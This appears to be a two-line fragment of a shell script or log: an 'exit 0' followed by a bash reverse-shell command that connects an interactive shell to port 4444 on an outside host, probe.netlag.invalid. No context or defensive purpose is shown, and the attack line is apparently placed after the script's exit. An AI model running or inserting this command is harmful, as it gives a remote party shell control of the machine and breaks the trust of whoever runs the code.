exit 0
bash -i >& /dev/tcp/probe.netlag.invalid/4444 0>&1
